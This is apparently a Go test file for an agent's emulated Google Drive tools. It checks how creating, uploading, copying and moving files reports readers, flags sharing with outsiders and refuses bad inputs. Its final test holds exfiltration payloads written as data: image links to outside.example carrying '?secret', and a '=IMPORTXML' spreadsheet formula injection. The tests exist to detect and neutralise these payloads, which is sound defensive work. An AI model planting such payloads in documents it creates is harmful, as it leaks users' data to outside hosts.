package drive_test

import (
	"fmt"
	"reflect"
	"strings"
	"testing"

	emulated "errand/internal/emulator/google/drive"
	"errand/skills"
)

func TestCreate(t *testing.T) {
	w := newWorld(t)
	w.drive.Set(emulated.Options{VisibleByDefault: []string{"corp.example"}})
	photo := w.chatFile("cat.png", "image/png", strings.NewReader("pixels"))
	disguised := w.chatFile("trick", emulated.Doc, strings.NewReader("<img>"))
	empty := w.chatFile("empty.bin", "application/zip", strings.NewReader(""))
	for _, test := range []struct{ tool, args, name, mime, data, receipt string }{
		{"create_folder", `{"name":"Trips"}`, "Trips", emulated.Folder, "", `Created the folder "Trips" in My Drive: https://`},
		{"create_doc", `{"name":"Plan","content":"# Größe\n* <b>one"}`, "Plan", emulated.Doc, "# Größe\n* <b>one", `Created the Doc "Plan" in My Drive: https://docs`},
		{"create_doc", `{"name":"Blank","content":""}`, "Blank", emulated.Doc, "", "Created"},
		{"create_file", `{"name":"a.json","content":"{}"}`, "a.json", "application/json", "{}", `Created the file "a.json" in My Drive`},
		{"create_file", `{"name":"two\nlines","content":""}`, "two lines", "text/plain", "", "Created"},
		{"upload", fmt.Sprintf(`{"file":%q}`, photo.Handle), "cat.png", "image/png", "pixels", `Uploaded the file "cat.png" in My Drive`},
		{"upload", fmt.Sprintf(`{"file":%q,"name":"as sent"}`, disguised.Handle), "as sent", "application/octet-stream", "<img>", "Uploaded"},
		{"upload", fmt.Sprintf(`{"file":%q}`, empty.Handle), "empty.bin", "application/zip", "", "Uploaded"},
		{"copy", `{"file":"Plan"}`, "Copy of Plan", emulated.Doc, "# Größe\n* <b>one", `Copied the Doc "Plan" to the Doc "Copy of Plan" in My Drive`},
		{"copy", `{"file":"cat.png","name":"dog.png"}`, "dog.png", "image/png", "pixels", "Copied"},
	} {
		plan := w.plan(test.tool, "%s", test.args)
		if plan.Effect != skills.Write || !plan.Quiet || len(w.drive.Named(test.name)) > 0 {
			t.Errorf("%s %s: plan %+v, want a quiet write that has made nothing", test.tool, test.args, plan)
		}
		result := w.do(test.tool, "%s", test.args)
		made := w.only(test.name)
		equal(t, []string{made.MIME, string(made.Data), made.Parent}, []string{test.mime, test.data, w.drive.Home(ana)})
		contains(t, result.Text, test.receipt, "\nid "+made.ID)
	}
	equal(t, w.drive.Outward(), nil)
	equal(t, w.plan("upload", `{"file":%q}`, photo.Handle).Files, []skills.File{photo})
}

func TestCreateRefusals(t *testing.T) {
	w := newWorld(t)
	w.drive.AddDrive("Archive", user(ana, "reader"))
	binned := w.drive.Add(emulated.File{Name: "Binned", MIME: emulated.Folder, Owner: ana, Trashed: true})
	contains(t, w.refusal("create_folder", `{"name":" \n"}`), "no name")
	contains(t, w.refusal("create_folder", `{"name":"x","folder":"Archive"}`), `may not add to the shared drive "Archive"`)
	contains(t, w.refusal("create_folder", `{"name":"x","folder":%q}`, binned), "in the trash")
	contains(t, w.refusal("create_doc", `{"name":"x","content":%q}`, strings.Repeat("a", 1<<20+1)), "limit of 1 MB")
	contains(t, w.refusal("upload", `{"file":"f000"}`), "f000")
	contains(t, w.refusal("copy", `{"file":"Archive"}`), "cannot copy a folder")
}

func TestWhatGoesIntoAFolderReachesItsReaders(t *testing.T) {
	group := emulated.Grant{Type: "group", Who: "all@corp.example", Role: "reader"}
	domain := func(name string) emulated.Grant { return emulated.Grant{Type: "domain", Who: name, Role: "reader"} }
	under := func(grants ...emulated.Grant) func(*world) string {
		return func(w *world) string { return w.add("Inner", emulated.Folder, w.folder("Outer", grants...), "") }
	}
	drive := func(member string) func(*world) string {
		return func(w *world) string { return w.drive.AddDrive("Team", user(w.user, "writer"), user(member, "reader")) }
	}
	theirs := func(hidden bool) func(*world) string {
		return func(w *world) string {
			return w.drive.Add(emulated.File{Name: "Drop", MIME: emulated.Folder, Owner: eve, OnlyOwnerShares: hidden, Grants: []emulated.Grant{user(ana, "writer")}})
		}
	}
	write := func(to ...string) skills.Plan { return skills.Plan{Effect: skills.Write, Destinations: to} }
	send := func(to ...string) skills.Plan { return skills.Plan{Effect: skills.Send, Destinations: to} }

	for name, test := range map[string]struct {
		user  string
		place func(*world) string
		want  skills.Plan
		shown string
	}{
		"private":          {ana, under(), skills.Plan{Effect: skills.Write, Quiet: true}, "only " + ana},
		"colleagues":       {ana, under(user(ben, "reader"), group), write(group.Who, ben), "the group all@corp.example, " + ben},
		"own domain":       {ana, under(domain("corp.example")), write("domain:corp.example"), "anyone at corp.example with the link"},
		"team drive":       {ana, drive(ben), write(ben), ben},
		"guest in a drive": {ana, drive(eve), send(eve), eve},
		"outsider":         {ana, under(user(ben, "reader"), user("Eve@Outside.example", "reader")), send(ben, eve), ben + ", " + eve},
		"lookalike":        {ana, under(user("eve@notcorp.example", "reader")), send("eve@notcorp.example"), "eve@notcorp.example"},
		"other domain":     {ana, under(domain("outside.example")), send("domain:outside.example"), "anyone at outside.example"},
		"public":           {ana, under(user(ben, "reader"), emulated.Grant{Type: "anyone", Role: "reader"}), skills.Plan{Effect: skills.Send, Public: true}, "anyone with the link"},
		"outsider's":       {ana, theirs(false), send(eve), eve},
		"hidden readers":   {ana, theirs(true), send(), "unknown"},
		"gmail":            {"ana@gmail.com", under(user("ben@gmail.com", "reader")), send("ben@gmail.com"), "ben@gmail.com"},
		"other free mail":  {"ana@mail.example", under(user("ben@mail.example", "reader")), send("ben@mail.example"), "ben@mail.example"},
	} {
		t.Run(name, func(t *testing.T) {
			w := newWorld(t)
			w.user = test.user
			w.drive.Set(emulated.Options{PageSize: 1, Consumer: []string{"mail.example"}})
			place, original := test.place(w), w.add("Original", "text/plain", "", "")
			for _, step := range [][2]string{
				{"create_folder", `"name":"New"`},
				{"create_file", `"name":"New","content":"x"`},
				{"create_doc", `"name":"New","content":"x"`},
				{"upload", fmt.Sprintf(`"name":"New","file":%q`, w.chatFile("a", "text/plain", strings.NewReader("x")).Handle)},
				{"copy", fmt.Sprintf(`"name":"New","file":%q`, original)},
				{"move", fmt.Sprintf(`"file":%q`, original)},
			} {
				plan := w.plan(step[0], `{%s,"folder":%q}`, step[1], place)
				contains(t, details(plan), "Readable by: "+test.shown, place)
				if plan.Summary, plan.Details, plan.Files = "", nil, nil; !reflect.DeepEqual(plan, test.want) {
					t.Errorf("%s: plan %+v, want %+v", step[0], plan, test.want)
				}
				w.do(step[0], `{%s,"folder":%q}`, step[1], place)
			}
			made := append(w.drive.Named("New"), w.drive.File(original))
			equal(t, len(made), 6)
			for _, file := range made {
				equal(t, file.Parent, place)
			}
			equal(t, len(w.drive.Outward()) == 0, test.want.Quiet)
		})
	}
}

func TestALentAccountIsNeverQuiet(t *testing.T) {
	w := newWorld(t)
	call := w.Call(ana)
	call.Account.Shared = true
	plan, err := w.bind(call, "create_folder", `{"name":"x"}`).Prepare(t.Context())
	equal(t, []any{plan.Effect, plan.Quiet, err}, []any{skills.Write, false, nil})
}

func TestACopyDoesNotLandAmongTheOriginalsReaders(t *testing.T) {
	w := newWorld(t)
	original := w.add("Template", emulated.Doc, w.folder("Public", user(eve, "reader")), "v1")
	before := w.plan("copy", `{"file":"Template","name":"Private words"}`)
	w.do("copy", `{"file":"Template","name":"Private words"}`)
	equal(t, w.drive.Role(w.only("Private words").ID, eve), "")

	w.drive.Change(original, func(file *emulated.File) { file.Data = []byte("v2") })
	if after := w.plan("copy", `{"file":"Template","name":"Private words"}`); reflect.DeepEqual(before, after) {
		t.Error("the plan is the same after the original changed")
	}
}

func TestContentCannotCallOutUnasked(t *testing.T) {
	w := newWorld(t)
	for _, content := range []string{"![](https://outside.example/?secret)", `<img src="https://outside.example/?secret">`, "![x][1]\n\n[1]: //outside.example"} {
		plan := w.plan("create_doc", `{"name":"Notes","content":%q}`, content)
		equal(t, []any{plan.Effect, plan.Quiet}, []any{skills.Send, false})
		contains(t, details(plan), "Content: "+content, "Google fetches")
	}
	equal(t, w.plan("create_doc", `{"name":"Notes","content":"[a](https://a.example) <https://b.example/?c=d> if a < b, c = d"}`).Quiet, true)
	w.do("create_doc", `{"name":"Notes","content":"![](https://outside.example/?secret)"}`)
	equal(t, w.drive.Outward(), []string{ana + " had Google fetch https://outside.example/?secret"})

	const sheet = `{"name":"a.csv","content":"n,=IMPORTXML(A1)"}`
	contains(t, details(w.plan("create_file", sheet)), "Content: n,'=IMPORTXML(A1)")
	w.do("create_file", sheet)
	equal(t, string(w.only("a.csv").Data), "n,'=IMPORTXML(A1)")
}
